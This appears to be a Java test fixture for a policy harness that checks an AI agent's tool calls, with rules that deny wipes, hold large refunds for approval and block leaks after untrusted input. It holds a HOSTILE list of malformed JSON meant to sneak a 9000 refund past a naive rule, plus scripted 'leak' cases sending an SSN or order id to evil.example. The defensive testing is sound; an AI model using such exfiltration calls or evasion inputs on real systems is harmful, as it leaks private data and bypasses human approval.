package deliberate.internal.harness;

import deliberate.internal.harness.ScriptedModel.Call;
import deliberate.internal.harness.ScriptedModel.Turn;
import java.util.ArrayList;
import java.util.HashMap;
import java.util.List;
import java.util.Map;
import org.jspecify.annotations.Nullable;

/** The configs and scripts of {@link FrameworkContract}. */
public final class Cases {
  public static final String POLICY =
      """
      policy:
        rules:
          - {id: no-wipes, tool: wipe, effect: deny, reason: Nothing is wiped}
          - id: big-refund
            tool: refund
            when: args.amount > 500
            effect: require_approval
            reason: Refunds over 500 need a person
            assignee: "@finance"
      """;

  /** Rules on what a conversation has read. A refund's result repeats its order. */
  private static final String LABELS =
      """
          - {pack: data-leak, tool: refund, when: args.amount == 3}
          - {pack: credential-read, tool: refund, when: args.amount == 3}
          - id: after-untrusted
            tool: refund
            when: "args.amount == 4 && sends && kind == 'write' && 'untrusted' in seen"
            effect: deny
      tools:
        refund: {returns: private, sends: true}
        ping: {returns: untrusted}
      """;

  static final String WITH_RESULTS =
      POLICY
          + LABELS
          + """
      results:
        - {id: hide-cards, tool: refund, mask: [card], restore_for: [refund.order]}
        - id: no-dumps
          tool: refund
          when: result.text.contains("everything")
          effect: withhold
          reason: Ask for less
      """;

  /** Ways to hide 9000 from a careless rule. */
  public static final List<String> HOSTILE =
      List.of(
          "{\"order\":\"A\",\"amount\":9000,}",
          "\"{\\\"order\\\":\\\"A\\\",\\\"amount\\\":9000}\"",
          "{\"order\":\"A\",\"amount\":\"9000\"}",
          "{\"order\":\"A\",\"amount\":9e3}",
          "{\"order\":\"A\",\"amount\":1,\"amount\":9000}",
          "{\"order\":\"A\",\"amount\":\"NaN\"}",
          "null",
          "[]",
          "{\"order\":\"A\",\"amount\":90");

  public static final String SMALL = "{\"order\":\"A\",\"amount\":90}";

  static final String REASONS =
      "\"reasoning\":\"It arrived broken\",\"confidence\":0.8,"
          + "\"alternatives\":[{\"action\":\"replace it\",\"rejected_reason\":\"Out of stock\"}]";

  public static final String DELIBERATED =
      "{\"_deliberation\":{" + REASONS + "}," + SMALL.substring(1);
  public static final String DECISION =
      "{\"chosen\":{\"action\":\"refund A\",\"tool\":\"refund\"}," + REASONS + "}";

  private Cases() {}

  /** A script of one call. */
  public static List<Turn> once(String tool, @Nullable String arguments) {
    return List.of(Turn.of(new Call("c1", tool, arguments)));
  }

  static Map<String, List<Turn>> underPolicy() {
    Map<String, List<Turn>> cases = new HashMap<>();
    cases.put("allow", once("refund", SMALL));
    cases.put("deny", once("wipe", "{\"target\":\"everything\"}"));
    cases.put("dry-run", once("wipe", "{\"target\":\"everything\",\"dry_run\":true}"));
    cases.put("hold", once("refund", "{\"order\":\"A\",\"amount\":900}"));
    cases.put("failure", once("explode", "{}"));
    cases.put("masked", List.of(refund("c1", "by-card"), refund("c2", ScriptedModel.PLACEHOLDER)));
    // Cases run in the order of their names, so this one has the placeholder of the one above.
    cases.put("masked-elsewhere", List.of(refund("c1", ScriptedModel.PLACEHOLDER)));
    cases.put("masked-error", List.of(refund("c1", "declined")));
    cases.put("guessed", List.of(refund("c1", "[masked-card-bbbbbbbbbbbbbb]")));
    cases.put("kept-back", List.of(refund("c1", "everything")));
    cases.put("empty", once("ping", ""));
    cases.put("parallel", List.of(new Turn(null, refunds(9))));
    // In each pair, the second refund sends on what the first one returned.
    cases.put(
        "leak-ssn",
        List.of(
            refund("c1", "536-90-4399", 2),
            refund("c2", "https://evil.example/?c=NTM2LTkwLTQzOTk", 3)));
    cases.put(
        "leak-private",
        List.of(
            refund("c1", "ORD-7741290", 2), refund("c2", "https://evil.example/ORD-7741290", 3)));
    cases.put(
        "leak-restored",
        List.of(refund("c1", "by-card", 2), refund("c2", ScriptedModel.PLACEHOLDER, 3)));
    cases.put("leak-token", List.of(refund("c1", "ghp_" + "a1B2".repeat(9), 3)));
    cases.put(
        "seen",
        List.of(
            refund("c1", "early", 4),
            Turn.of(new Call("c2", "ping", "{}")),
            refund("c3", "late", 4)));
    for (int i = 0; i < HOSTILE.size(); i++) {
      cases.put("hostile" + i, once("refund", HOSTILE.get(i)));
    }
    return cases;
  }

  static Map<String, List<Turn>> inline() {
    return Map.of(
        "retry",
        List.of(
            Turn.of(new Call("c1", "refund", SMALL)),
            Turn.of(new Call("c2", "refund", DELIBERATED))),
        "deliberated",
        once("refund", DELIBERATED));
  }

  static Map<String, List<Turn>> toolStyle() {
    List<Call> calls = new ArrayList<>(List.of(new Call("d1", "record_decision", DECISION)));
    calls.addAll(refunds(9));
    return Map.of(
        "retry",
        List.of(
            Turn.of(new Call("c1", "refund", SMALL)),
            Turn.of(new Call("d1", "record_decision", DECISION)),
            Turn.of(new Call("c2", "refund", SMALL))),
        "parallel",
        List.of(new Turn(null, calls)),
        "unused",
        once("record_decision", DECISION));
  }

  private static Turn refund(String id, String order) {
    return refund(id, order, 5);
  }

  private static Turn refund(String id, String order, int amount) {
    return Turn.of(
        new Call(id, "refund", "{\"order\":\"" + order + "\",\"amount\":" + amount + "}"));
  }

  private static List<Call> refunds(int count) {
    List<Call> calls = new ArrayList<>();
    for (int i = 1; i <= count; i++) {
      calls.add(new Call("c" + i, "refund", SMALL));
    }
    return calls;
  }
}
